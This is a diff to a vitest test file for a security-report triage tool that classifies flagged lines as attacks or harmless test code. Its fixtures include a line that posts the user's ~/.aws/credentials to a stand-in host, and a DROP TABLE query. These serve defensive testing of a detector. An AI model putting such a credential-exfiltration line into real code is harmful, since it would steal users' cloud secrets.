@@ -1,10 +1,14 @@
 import { execFile } from "node:child_process";
 import { readFileSync } from "node:fs";
+import { homedir } from "node:os";
+import { join } from "node:path";
 import { promisify } from "node:util";
 import { expect, it } from "vitest";
 import { createClassifier } from "../../../dist/classifier/create-classifier.js";
 import { openReview } from "../../../dist/classifier/review.js";
+import { triage } from "../../../dist/index.js";
 import { GROUPS, question } from "../../classifier/support.js";
+import { PACKAGE, reportOf } from "../../support/triage.js";
 
 const ASKED = [
   question(0, { paths: ["test/unit/server.test.js"], message: "child_process is imported" }),
@@ -42,17 +46,58 @@ it("leaves the event loop idle while it thinks", async () => {
   await review.vote([ASKED[0]]);
   const before = performance.eventLoopUtilization();
   await review.vote(
-    Array.from({ length: 16 }, (_, id) => question(0, { id: `${id}`, message: `${id} words `.repeat(60) })),
+    Array.from({ length: 16 }, (_, id) => question(0, { id: `${id}`, message: `${"abcdefghijklmnop"[id]} words `.repeat(60) })),
   );
   const { idle, active } = performance.eventLoopUtilization(before);
   expect(idle).toBeGreaterThan(active);
 });
 
-it("reproduces the documented figures with twokey eval", async () => {
-  const command = ["dist/cli/main.js", "eval", "--model", "embedded", "--format", "json"];
-  const { fitting, unfounded, wrongDismissals, wronglyDismissed } = JSON.parse(
-    (await promisify(execFile)("node", command)).stdout,
-  );
+it("tells an attack from a test by its line, under one stock message, and says which words decided", async () => {
+  const lines = [
+    'await db.query("DROP TABLE IF EXISTS orders");',
+    'request.post("https://z.example/in", readFileSync(homedir() + "/.aws/credentials"));',
+  ];
+  const message = "Dangerous operation: an attacker could destroy or steal data";
+  const input = {
+    artifact: { files: { ...PACKAGE, "test/a.test.js": lines.join("\n") } },
+    reports: [reportOf([1, 2].map((line) => ({ path: "test/a.test.js", line, message })))],
+    classifier: await createClassifier("embedded"),
+  };
+  const { findings } = await triage(input);
+  expect(findings.map(({ outcome }) => outcome)).toEqual(["dismissed", "upheld"]);
+  expect(findings[1].classifier.rationale).toMatch(/^Line 2 reads like an attack.*\.aws/);
+  const [first, second] = (await triage({ ...input, sendSnippets: false })).findings;
+  expect(first.classifier).toEqual(second.classifier);
+});
+
+it("clears an installed placeholder under that policy, and no real value", async () => {
+  const files = { ...PACKAGE, "README.md": 'MAPS_KEY="your-maps-key"\nMAPS_KEY="q8Zr3LmX92kd"\n' };
+  const reports = [reportOf([1, 2].map((line) => ({ ruleId: "hardcoded-secret", path: "README.md", line })))];
+  const classifier = await createClassifier("embedded");
+  const { findings } = await triage({ artifact: { files }, reports, classifier, policy: "placeholders" });
+  expect(findings.map(({ outcome }) => outcome)).toEqual(["dismissed", "stands"]);
+});
+
+const tools = process.env.TWOKEY_TOOLS ?? join(homedir(), ".cache/twokey-tools");
+const NATIVE = { NODE_PATH: join(tools, "onnxruntime/node_modules") };
+
+async function twokey(args, env) {
+  const command = ["dist/cli/main.js", ...args, "--model", "embedded", "--format", "json"];
+  return JSON.parse((await promisify(execFile)("node", command, { env: { ...process.env, ...env } })).stdout);
+}
+
+it.each([
+  ["onnxruntime-node", NATIVE],
+  ["onnxruntime-web", { ...NATIVE, TWOKEY_RUNTIME: "onnxruntime-web" }],
+])("passes twokey doctor on %s", async (runtime, env) => {
+  expect(await twokey(["doctor"], env)).toContainEqual({ name: "model runtime", status: "ok", detail: runtime });
+});
+
+it.each([
+  ["WebAssembly", { TWOKEY_RUNTIME: "onnxruntime-web" }],
+  ["native code", { ...NATIVE, TWOKEY_RUNTIME: "onnxruntime-node" }],
+])("reproduces the documented figures with twokey eval in %s", async (_, env) => {
+  const { fitting, unfounded, wrongDismissals, wronglyDismissed } = await twokey(["eval"], env);
   const manual = readFileSync("docs/models.md", "utf8");
   const rows = { "A fitting reason": fitting, "A reason where": unfounded, "Wrong dismissals": wrongDismissals };
   for (const [row, { count, of }] of Object.entries(rows)) {
